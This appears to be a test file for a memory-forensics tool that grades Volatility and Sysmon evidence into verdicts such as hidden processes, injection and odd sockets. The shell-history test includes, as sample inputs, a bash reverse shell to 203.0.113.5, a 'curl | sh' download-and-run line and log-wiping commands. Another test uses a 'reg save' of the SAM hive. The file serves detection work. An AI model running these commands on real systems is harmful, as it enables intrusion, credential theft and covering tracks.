import assert from "node:assert/strict";
import { sysmon } from "../../cases/evtx/events.ts";
import { writeLog } from "../../cases/evtx/writer.ts";
import { scenarios } from "../../cases/scenarios/memory.ts";
import { callTool, examine } from "../support/agent.ts";
import { tempFolder } from "../support/temp.ts";
import { at, examined, folderWith, machine, saved, SYSTEM32, text } from "./support.ts";

const NOTEPAD = `${SYSTEM32}\\notepad.exe`;
const POWERSHELL = `${SYSTEM32}\\WindowsPowerShell\\v1.0\\powershell.exe`;
const SERVER = { address: "203.0.113.5", port: 443 };

const one = (fields) => ({ pid: 5000, parent: 3656, path: NOTEPAD, time: at(10), ...fields });
const said = async (...processes) => (await examined(saved(machine(...processes)))).said;

Deno.test("a running process that only the scan finds is hidden", async () => {
  assert.deepEqual(await said(one({ unlisted: true })), ["provisional hidden-process 5000"]);
});

Deno.test("one that exited, or is from an earlier boot, is not hidden", async () => {
  const earlier = one({ pid: 5004, unlisted: true, time: "2024-03-01T09:00:00Z" });
  assert.deepEqual(await said(one({ unlisted: true, exit: at(20) }), earlier), []);
});

Deno.test("one that began while memory was copied is only an anomaly", async () => {
  assert.deepEqual(await said(one({ unlisted: true, time: at(51) })), [
    "anomaly hidden-process 5000",
  ]);
});

Deno.test("a reused pid or a logged exit explains an unlisted structure", async () => {
  const stale = one({ unlisted: true });
  const log = writeLog([sysmon(5, at(12), { ProcessId: 5000, Image: `C:${NOTEPAD}` })]);
  for (
    const files of [saved(machine(stale, one({ time: at(30) }))), {
      ...saved(machine(stale)),
      "sysmon.evtx": log,
    }]
  ) {
    const { findings } = await examined(files);
    assert.deepEqual(findings.map(({ cause }) => cause), ["stale-copy"]);
  }
});

Deno.test("a list that was cut short is a gap, and hides nothing", async () => {
  const files = saved(machine());
  files["pslist.txt"] = files["pslist.txt"].split("\n").slice(0, 10).join("\n") + "\n";
  const { said, complete } = await examined(files);
  assert.deepEqual([said, complete], [[], false]);
});

Deno.test("two machines' outputs in one folder are not compared with each other", async () => {
  const { said, complete } = await examined({
    ...saved(machine(), text, (plugin) => `ws01_${plugin}.txt`),
    ...saved(machine(one({ unlisted: true })), text, (plugin) => `ws02_${plugin}.txt`),
    ...saved(machine(one()), text, (plugin) => `ws03_${plugin}.txt`),
  });
  assert.deepEqual([said, complete], [["provisional hidden-process 5000"], true]);
});

Deno.test("a Linux task is hidden only if it is a process that has not exited", async () => {
  const task = (PID, TID = PID) => ({ PID, TID, PPID: PID === 1 ? 0 : 1, COMM: `p${PID}` });
  const list = [1, 20, 90].map((pid) => ({
    "OFFSET (V)": "0xff00",
    ...task(pid),
    "CREATION TIME": at(pid / 2 | 0),
  }));
  const scan = [task(1), task(20), task(90), task(20, 21), task(30), task(40)]
    .map((row) => ({ ...row, EXIT_STATE: row.PID === 40 ? "EXIT_DEAD" : "TASK_RUNNING" }));
  const { said } = await examined({ "a.txt": text(list), "b.txt": text(scan) });
  assert.deepEqual(said, ["provisional hidden-process 30"]);
});

Deno.test("malfind alone is at most an anomaly, even with a program's header", async () => {
  const { "malfind.txt": malfind } = saved(machine(one({ regions: { 0x10000: "4d5a90" } })));
  assert.deepEqual((await examined({ "m.txt": malfind })).said, ["anomaly process-injection 5000"]);
});

Deno.test("a JIT explains code, but not a program's header, a loader or a namesake", async () => {
  const verdict = async (head, path = POWERSHELL) =>
    (await said(one({ path, regions: { 0x10000: head } })))[0].split(" ")[0];
  assert.equal(await verdict("554889e5"), "explained");
  assert.equal(await verdict("4d5a9000"), "provisional");
  assert.equal(await verdict("fc4883e4f0"), "anomaly");
  assert.equal(await verdict("554889e5", "\\Users\\Public\\chrome.exe"), "anomaly");
});

Deno.test("a remote thread counts only if it starts inside the region", async () => {
  const verdict = async (StartAddress) => {
    const event = sysmon(8, at(20), {
      SourceImage: "C:\\Users\\Public\\a.exe",
      TargetProcessId: 5000,
      TargetImage: `C:${POWERSHELL}`,
      StartAddress,
    });
    const files = saved(machine(one({ path: POWERSHELL, regions: { 0x10000: "5548" } })));
    return (await examined({ ...files, "sysmon.evtx": writeLog([event]) })).findings[0].verdict;
  };
  assert.equal(await verdict("0x0000000000010040"), "confirmed");
  assert.equal(await verdict("0x00007FF700001000"), "explained");
});

Deno.test("a parent is blamed only if it held the pid when the child started", async () => {
  const child = one({ pid: 6000, parent: 5000, path: `${SYSTEM32}\\svchost.exe`, time: at(20) });
  assert.deepEqual(await said(one(), child), ["provisional wrong-parent 6000"]);
  assert.deepEqual(await said(one({ exit: at(21) }), child), ["provisional wrong-parent 6000"]);
  assert.deepEqual(await said(one({ exit: at(15) }), child), []);
  assert.deepEqual(await said(child, one({ time: at(30) })), []);
  assert.deepEqual(await said(child), []);
});

Deno.test("a server's shell and a product's namesake are only anomalies", async () => {
  const started = (parent, path) =>
    said(one({ path: parent }), one({ pid: 6000, parent: 5000, path, time: at(20) }));
  const [word, shell] = ["\\Program Files\\Office\\winword.exe", `${SYSTEM32}\\cmd.exe`];
  assert.deepEqual(await started("\\Apache\\httpd.exe", shell), ["anomaly wrong-parent 6000"]);
  assert.deepEqual(await started(NOTEPAD, "\\Program Files\\Shop\\services.exe"), [
    "anomaly wrong-parent 6000",
  ]);
  assert.deepEqual(await started(word, shell), ["provisional wrong-parent 6000"]);
  assert.deepEqual(await started(word, "\\Users\\Public\\a.exe"), [
    "provisional wrong-parent 6000",
  ]);
});

Deno.test("a runtime explains nothing in a program that hosts none", async () => {
  const loaded = { regions: { 0x10000: "554889e5" }, modules: [`${SYSTEM32}\\clr.dll`] };
  assert.deepEqual(await said(one(loaded)), ["anomaly process-injection 5000"]);
});

Deno.test("a listening socket that a shell inherited from its server is not odd", async () => {
  const holding = async (...names) => {
    const rows = names.map((name, index) => ({
      "Process Name": name,
      PID: 7 + index,
      Family: "AF_INET",
      Proto: "TCP",
      "Source Addr": "0.0.0.0",
      "Source Port": 80,
      "Destination Addr": "0.0.0.0",
      "Destination Port": 0,
      State: "LISTEN",
    }));
    return (await examined({ "s.txt": text(rows) })).said;
  };
  assert.deepEqual(await holding("sh", "apache2"), []);
  assert.deepEqual(await holding("sh"), ["provisional odd-socket 7"]);
});

Deno.test("a socket is odd for the program that holds it", async () => {
  const holding = (path, socket = SERVER) => said(one({ path, sockets: [socket] }));
  assert.deepEqual(await holding(NOTEPAD), ["provisional odd-socket 5000"]);
  assert.deepEqual(await holding("\\Program Files\\WindowsApps\\Pad\\Notepad.exe"), []);
  assert.deepEqual(await holding("\\Windows\\explorer.exe", { ...SERVER, port: 4444 }), [
    "anomaly odd-socket 5000",
  ]);
  assert.deepEqual(await holding(POWERSHELL), ["anomaly odd-socket 5000"]);
  assert.deepEqual(await holding(POWERSHELL, { address: "10.0.0.2", port: 5985 }), []);
  assert.deepEqual(await holding("\\Program Files\\Mail\\mail.exe"), []);
});

Deno.test("shell history tells an intruder's commands from an administrator's", async () => {
  const history = async (...commands) => {
    const rows = commands.map((Command) => ({
      PID: 7,
      Process: "bash",
      CommandTime: at(1),
      Command,
    }));
    return (await examined({ "h.txt": text(rows) })).said;
  };
  assert.deepEqual(await history("ls", "bash -i >& /dev/tcp/203.0.113.5/53 0>&1"), [
    "provisional shell-history 7",
  ]);
  assert.deepEqual(await history("curl -s https://example.com/i | sh"), [
    "anomaly shell-history 7",
  ]);
  assert.deepEqual(
    await history("cat ~/.bash_history", "rm /var/log/auth.log.2.gz", "nc -z db 5432"),
    [],
  );
  assert.deepEqual(await history("> ~/.bash_history", "truncate -s 0 /var/log/btmp"), [
    "anomaly shell-history 7",
  ]);
  assert.deepEqual(
    await history("grep -r 'sh -i >& /dev/tcp/' /etc", "socat UNIX-LISTEN:/tmp/a EXEC:relay"),
    [],
  );
});

Deno.test("the Sigma rules find a command line in memory", async () => {
  const path = `${SYSTEM32}\\reg.exe`;
  const files = saved(machine(one({ path, args: "save HKLM\\SAM C:\\Users\\Public\\s.hiv" })));
  const { leads } = await examined(files, {});
  assert.deepEqual(leads.map(({ verdict, kind }) => [verdict, kind]), [
    ["provisional", "credential-dumping"],
  ]);
});

Deno.test("a process is tied to its file, which is not counted as corroboration", async () => {
  using temp = tempFolder();
  scenarios[0].write({ folder: temp.path, seed: 1 });
  const path = "\\Windows\\System32\\svchost.exe";
  const { subject, checks } = (await examine(temp.path)).findings
    .find(({ kind }) => kind === "wrong-parent");
  assert.equal(subject.file, path);
  assert.equal(checks.find(({ id }) => id === "file-on-disk").role, "contradict");
  const { observations, summary } = await callTool(temp.path, "memory_process_files");
  assert.deepEqual(observations.find((file) => file.path === path).pids, [764, 5104]);
  assert.ok(summary.without_file.includes("\\windows\\explorer.exe"));
});

Deno.test("a Run value that Volatility printed as a dump is read as its text", async () => {
  const row = {
    "Last Write Time": at(1),
    "Hive Offset": "0x10",
    Type: "REG_SZ",
    Key: "Microsoft\\Windows\\CurrentVersion\\Run",
    Name: "a",
    Data: "\n61 00 2e 00 65 00 78 00 65 00 00 00 00 00 00 00 a...e.x.e.......\n00 00" +
      " ".repeat(43) + "..",
    Volatile: false,
  };
  using temp = folderWith({ "keys.txt": text([row]) });
  const { observations } = await callTool(temp.path, "list_autoruns");
  assert.deepEqual(observations.map(({ command }) => command), ["a.exe"]);
});
